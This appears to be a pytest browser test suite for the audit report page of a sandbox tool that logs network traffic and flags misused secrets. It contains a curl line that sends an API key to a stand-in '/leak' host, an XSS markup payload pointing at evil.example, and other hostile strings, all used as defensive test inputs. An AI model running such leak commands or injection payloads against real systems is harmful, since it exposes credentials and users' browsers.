"""The page of `audit report` and `audit serve`, in Chromium."""
import datetime
import json
import re
import types

import pytest

from lab import Keyweir, wait_for
from lab.browser import Browser, Tab
from lab.sample_log import BEGINNING, Run, sample_records, write_records

pytestmark = pytest.mark.clients

API, FILES, STRANGER = "api.openai.com", "files.example.com", "stranger.example.com"
MARKUP = "</script><img/src=//evil.example/x><a/href=//evil.example>@SCRIPT@"
CHAT = "/v1/chat/completions"
ANSWER = {"model": "m1", "choices": [], "usage": {"prompt_tokens": 1200, "completion_tokens": 34}}
ROWS = "#rows .row"
SESSION = f"""
curl -fsS https://{API}{CHAT} -H "Authorization: Bearer $OPENAI_API_KEY" --json '{{"model":"m1"}}'
curl -fsS https://{FILES}/bytes/3000000 -o /dev/null
curl -sS https://{FILES}/leak -H "Authorization: Bearer $OPENAI_API_KEY"
curl -sS https://{FILES} --request-target '/{MARKUP}'
curl -sS https://{STRANGER}
true"""


@pytest.fixture(scope="module")
def world(shared_lab):
    """A browser on the lab's host, and the log of a real run there."""
    shared_lab.origin(API).routes[CHAT] = lambda exchange, _: exchange.reply(ANSWER)
    for name in FILES, STRANGER:
        shared_lab.origin(name)
    with Keyweir(shared_lab) as keyweir, Browser(shared_lab.host) as browser:
        keyweir.env["OPENAI_API_KEY"] = "sk-real-for-the-timeline"
        result = keyweir.wrap(
            SESSION, allow=[API, FILES], secrets=["OPENAI_API_KEY"], inspect="all"
        )
        assert result.returncode == 0, result.stderr
        yield types.SimpleNamespace(keyweir=keyweir, browser=browser, log=keyweir.log)


@pytest.fixture
def visit(world):
    """Opens a URL. Afterwards, its page must have asked for nothing else and logged no error."""
    tabs = {}

    def open_tab(url, **options):
        tab = Tab(world.browser, **options)
        tabs[tab] = url
        tab.visit(url)
        return tab

    yield open_tab
    for tab, url in tabs.items():
        assert (tab.requests, tab.errors) == ([url], [])
        tab.close()


@pytest.fixture
def report(world, visit, tmp_path):
    """Opens the report of some logs. Each is a path, or a list of records."""

    def open_report(*logs, **options):
        paths = [
            write_records(tmp_path / f"{number}.jsonl", log) if isinstance(log, list) else log
            for number, log in enumerate(logs)
        ]
        page = tmp_path / "report.html"
        result = world.keyweir("audit", "report", *paths, "-o", page)
        assert page.exists(), result.stderr
        return visit(page.as_uri(), **options)

    return open_report


def table(tab, panel):
    """The cells of each row, by the name that starts it."""
    rows = tab.each(f"#{panel} tbody tr", "[...e.cells].map(cell => cell.innerText)")
    return {name.split("\n")[0]: cells for name, *cells in rows}


def detail(tab):
    """The text of each part of the detail view, by its title."""
    parts = (text.partition("\n") for text in tab.texts("#detail .part"))
    return {title: " ".join(body.split()) for title, _, body in parts}


def matches(tab):
    return int(tab.text("#matches").split()[0].replace(",", ""))


def minutes_of_lookups(count):
    """A run that looks up mN.example.com half a minute into each minute N after 14:00 UTC."""
    run = Run("aaaa")
    records = [run.record("start", 0)]
    for minute in range(count):
        lookup = {"verdict": "allow", "host": f"m{minute}.example.com", "qtype": "A"}
        records.append(run.record("dns", 60000 if minute else 30000, **lookup))
    return records


def test_a_real_run_is_summed_up(world, report):
    tab = report(world.log.path)
    assert "Log verified" in tab.text("#verification-status") and not tab.texts("#alarm")
    (finding,) = tab.texts("#findings li")
    assert "Secret misused" in finding and "high" in finding and FILES in finding
    hosts = table(tab, "hosts")
    assert list(hosts) == [FILES, API, STRANGER]
    assert hosts[FILES][-1] == "3.0 MB", "a body counts once, though two records have its size"
    assert hosts[STRANGER][:2] == ["0", str(len(world.log.find("dns", host=STRANGER)))]
    assert table(tab, "secrets") == {"OPENAI_API_KEY": ["1", "1"]}
    assert tab.text("#secrets small") == API
    assert table(tab, "models") == {"m1": ["1", "1,200", "34"]}

    seals = world.log.find("seal")
    assert matches(tab) == len(world.log.find()) - len(seals)
    tab.choose("#event", "seal")
    assert tab.texts(f"{ROWS} .kind") == ["seal"] * len(seals) != []


def test_a_request_is_tied_to_its_lookup_rule_and_connection(world, report):
    tab = report(world.log.path)
    tab.enter("#search", f"https://{API}{CHAT} post 200")
    tab.click(ROWS, "POST")
    parts = detail(tab)
    assert world.log.find("dns", host=API)[-1]["answers"][0] in parts["Lookup"]
    assert [text for title, text in parts.items() if title.startswith("Rule")] == [f"allow {API}"]
    assert sorted(tab.texts("#detail .kind")) == [
        "close",
        "connect",
        "dns",
        "http",
        "llm",
        "secret",
    ]
    assert world.log.find("start")[0]["policy"] in parts["Run"]
    tab.click("#detail .step", "dns")
    assert tab.text("#detail-title").startswith("Lookup")
    assert f"{API}:443" in detail(tab)["Connections that followed"]

    tab.enter("#search", "/leak 403")
    tab.click(ROWS, "GET")
    assert detail(tab)["Rule"].startswith("deny")


def test_serve_shows_what_report_shows(world, report, visit):
    server = world.keyweir.popen("audit", "serve", world.log.path, text=True)
    served = visit(server.stdout.readline().strip())
    assert served.text("body") == report(world.log.path).text("body")
    assert "Secret misused" in served.text("body")
    server.terminate()


def test_an_altered_or_cut_log_shows_as_such(world, report, tmp_path):
    altered, cut = tmp_path / "altered.jsonl", tmp_path / "cut.jsonl"
    altered.write_text(world.log.text.replace(f'"{STRANGER}"', '"friend.example.com"', 1))
    cut.write_text("".join(world.log.text.splitlines(True)[:-2]))

    tab = report(cut)
    assert tab.text("#verification-status") == "Log not sealed" and not tab.texts("#alarm")
    tab = report(world.log.path, altered)
    assert "Log altered (1 of 2)" in tab.text("#verification-status")
    assert "altered.jsonl" in tab.text("#alarm")
    assert "friend.example.com" in table(tab, "hosts")
    tab.click("#verification-status")
    assert tab.texts("#verification-logs .badge") == ["altered", "sealed"]


def test_markup_in_a_real_request_stays_text(world, report):
    tab = report(world.log.path)
    tab.enter("#search", "get evil.example")
    tab.click(ROWS, "GET")
    assert tab.text("#detail .lead") == f"GET {FILES}/{MARKUP}"
    assert tab.evaluate("document.querySelectorAll('a, img').length") == 0


@pytest.mark.parametrize(
    "text, shown",
    [
        (MARKUP, MARKUP),
        ("<!--<script>", "<!--<script>"),
        ("__proto__", "__proto__"),
        (
            "a\u202eb\x1b[2J\n\u200b\u2028\U000e0041",
            r"a\u{202e}b\u{1b}[2J\n\u{200b}\u{2028}\u{e0041}",
        ),
        ("w" * 2048, "w" * 2048),
    ],
    ids=["markup", "comment", "prototype", "unseen", "long"],
)
def test_hostile_strings_stay_text_everywhere(report, text, shown):
    run = Run(text, sandbox=text)
    place = {"conn": 1, "host": text, "path": text, "secrets": [text]}
    records = [
        run.record("start", argv=[text], labels={text: text}),
        run.record("http", **place, verdict="allow", rule=text, method=text),
        run.record("llm", **place, model=text, tools=[text], input_tokens=1),
        run.record("finding", **place, kind=text, severity=text, reason=text, refs=[2]),
        run.record("file", direction="out", path=text, host_path=text),
    ]
    tab = report(records)
    for panel in "findings", "hosts", "secrets", "models", "tasks", "host", "secret", "scope":
        assert shown in tab.each(f"#{panel}", "e.textContent")[0], panel
    tab.click("#hosts .name")
    tab.enter("#search", shown)
    assert matches(tab) == 3
    tab.click("#findings button")
    assert shown in detail(tab)["Evidence"]
    assert not re.search("[\x1b\u200b\u2028\u202e\U000e0041]", tab.each("main", "e.textContent")[0])
    assert tab.evaluate("document.querySelectorAll('a, img').length") == 0
    assert tab.evaluate("document.documentElement.scrollWidth <= innerWidth")


def test_fields_of_the_wrong_type_do_not_stop_the_page(report):
    run = Run("aaaa")
    names = "host port path argv secrets refs tools model sent count verdict kind ms answers exit"
    records = [
        run.record(event, **dict.fromkeys(names.split(), value))
        for event in ("start", "dns", "http", "close", "llm", "finding", "exec", "constructor")
        for value in (None, {"toString": 1}, [[None]], -1)
    ]
    tab = report([*records, {**run.record("dns"), "time": "never"}])
    assert matches(tab) == len(records)
    assert "leaves out 1 unreadable record" in tab.text("#alarm")
    tab.focus("#list").press("Home", "Enter")
    tab.focus("#list").press(*["ArrowDown"] * len(records))
    assert tab.text("#detail-title").startswith("constructor")
    tab.enter("#search", "tostring")
    assert matches(tab) == len(records) // 4


def test_a_recurring_run_id_keeps_its_runs_apart(report):
    def records(hour, ip):
        run = Run("aaaa", time=BEGINNING + datetime.timedelta(hours=hour))
        return [
            run.start(),
            run.record("dns", host=API, qtype="A", answers=["192.0.2.8"]),
            run.record("dns", host=API, qtype="A", answers=[ip]),
            run.record("connect", conn=1, host=API, ip=ip, verdict="allow", rule=f"rule-{hour}"),
            run.record("dns", host=API, qtype="A", answers=["192.0.2.9"]),
            run.record("http", conn=1, host=API, method="GET", path=f"/{hour}", verdict="allow"),
            run.record("finding", kind="rebinding", severity=["low", "high"][hour], refs=[3, 99]),
        ]

    tab = report(records(1, "192.0.2.1") + records(0, "192.0.2.0"))
    assert tab.texts("#findings .badge") == ["high", "low"]
    assert tab.texts(f"{ROWS} time") == sorted(tab.texts(f"{ROWS} time"))
    for hour, severity in enumerate(["low", "high"]):
        tab.click(ROWS, f"{API}/{hour}")
        parts = detail(tab)
        assert parts["Lookup"].endswith(f"192.0.2.{hour}")
        assert parts["Rule for the connection"] == f"allow rule-{hour}"
        assert tab.texts("#detail .kind") == ["dns", "connect", "http"]
        tab.click("#findings button", severity)
        assert re.findall(r"192[\d.]+", detail(tab)["Evidence"]) == [f"192.0.2.{hour}"]
        assert "Not on this page: 1 record" in tab.text("#detail")
    tab.click("#detail button", "This run")
    assert tab.text("#matches") == "7 of 14 records"


def test_counts_tokens_commands_and_copies(report):
    run = Run("aaaa")
    tab = report(
        [
            run.record("packet", verdict="deny", ip="203.0.113.9", port=22, count=1500),
            run.record("packet", verdict="deny", ip="203.0.113.9", port=23),
            run.record("connect", verdict="observe", host=FILES),
            run.record("llm", model="big", input_tokens=1000, output_tokens=20, tools=["shell"]),
            run.record("llm", model="big", input_tokens=500, output_tokens=1, tools=["edit"]),
            run.record("llm", model="small", input_tokens=7, output_tokens=3, estimated=True),
            run.record("exec", argv=["rm", "two words"], exit=1),
            run.record("file", direction="out", path="/work/out", files=3),
        ]
    )
    assert table(tab, "hosts")["203.0.113.9"][:3] == ["0", "0", "1,501"]
    tab.click("#hosts th button", "Observe")
    assert list(table(tab, "hosts")) == [FILES, "203.0.113.9"]
    assert table(tab, "models") == {"big": ["2", "1,500", "21"], "small": ["1", "~7", "~3"]}
    assert "tools: shell, edit" in tab.text("#models")
    assert [text.split("\n")[1:] for text in tab.texts("#tasks li")] == [
        ["copy out /work/out", "3 files"],
        ["rm 'two words'", "exit 1"],
    ]


def test_what_happened_at_a_time_in_the_browsers_zone(report):
    tab = report(minutes_of_lookups(60), zone="America/Sao_Paulo")
    assert "America/Sao_Paulo (UTC-03:00)" in tab.text("#scope")
    tab.enter("#search", "11:32")
    assert tab.texts(f"{ROWS} time, {ROWS} .subject") == ["11:32:30.000", "A m32.example.com"]
    tab.enter("#search", "14:32")
    assert tab.text("#no-events") == "No event matches the filters."
    tab.click("#clear")
    tab.enter("#from", "11:10")
    tab.enter("#to", "2026-03-09 11:11")
    assert tab.texts(f"{ROWS} .subject") == ["A m10.example.com", "A m11.example.com"]
    tab.enter("#to", "25:00")
    assert tab.each("input:invalid", "e.id") == ["to"] and matches(tab) == 2


def test_a_period_is_selected_in_the_chart_by_pointer_or_keys(report):
    tab = report(minutes_of_lookups(100))
    tab.drag("#plot", 0.495, 0.205)
    assert tab.each(".moment input", "e.value") == ["2026-03-09 14:20:00", "2026-03-09 14:49:59"]
    assert matches(tab) == 30
    tab.click("#all-time")
    tab.press("Home", "ArrowRight")
    tab.press("ArrowRight", "ArrowRight", shift=True)
    assert "14:01:00 to 14:04:00 · 3 allowed" in tab.text("#readout")
    tab.press("Enter")
    assert list(table(tab, "hosts")) == [f"m{minute}.example.com" for minute in (1, 2, 3)]


def test_filters_combine(report):
    records = list(sample_records(3000, run_length=1000))
    tab = report(records)
    run = records[-1]["run"]
    for menu, value, keeps in [
        ("run", run, lambda record: record["run"] == run),
        ("verdict", "allow", lambda record: record.get("verdict") == "allow"),
        ("host", API, lambda record: record["host"] == API),
        ("secret", "OPENAI_API_KEY", lambda record: "secrets" in record),
        ("event", "http", lambda record: record["event"] == "http"),
    ]:
        before, records = len(records), list(filter(keeps, records))
        tab.choose(f"#{menu}", value)
        assert 0 < matches(tab) == len(records) < before, menu
    tab.click("#clear")
    assert matches(tab) == 3000
    shown = len(table(tab, "hosts"))
    tab.click("#hosts .more")
    assert len(table(tab, "hosts")) > shown


def test_the_keyboard_reaches_both_ends_of_a_long_list(report):
    records = list(sample_records(100_000))
    tab = report(records)
    assert matches(tab) == 100_000 and len(tab.texts(ROWS)) < 60
    for _ in range(40):
        if tab.evaluate("document.activeElement.id") != "list":
            tab.press("Tab")
    tab.press("End", "ArrowUp", "Enter")
    assert tab.evaluate("document.activeElement.id") == "detail"
    assert records[-2]["time"] in detail(tab)["Record"]
    assert tab.texts(f"{ROWS} .kind")[-1] == "stop" and len(tab.texts(ROWS)) < 60
    tab.press("Escape", "Home")
    assert not tab.texts("#detail") and tab.texts(f"{ROWS} .kind")[0] == "start"
    tab.press("/", *"scan")
    assert matches(tab) == sum("scan" in json.dumps(record) for record in records) > 0


def test_an_empty_log(report):
    tab = report([])
    assert tab.text("#no-events") == "The log has no events."
    assert tab.text("#findings") == "No findings." and tab.text("#hosts") == "No traffic."
    tab.drag("#plot", 0.2, 0.8)


def test_a_phone_and_both_colour_schemes(world, report):
    tab = report(world.log.path, width=360, height=740)
    tab.click(ROWS, "connect")
    assert "Lookup" in detail(tab)
    edges = tab.each("section, label, #detail, td", "e.getBoundingClientRect().right")
    assert max(edges) <= 360

    def brightness(colour):
        return int(re.search(r"\d+", tab.each("body", f"getComputedStyle(e).{colour}")[0])[0])

    assert brightness("backgroundColor") > 200 and brightness("color") < 60
    tab.prefer("dark")
    wait_for(lambda: brightness("backgroundColor") < 60 and brightness("color") > 200)
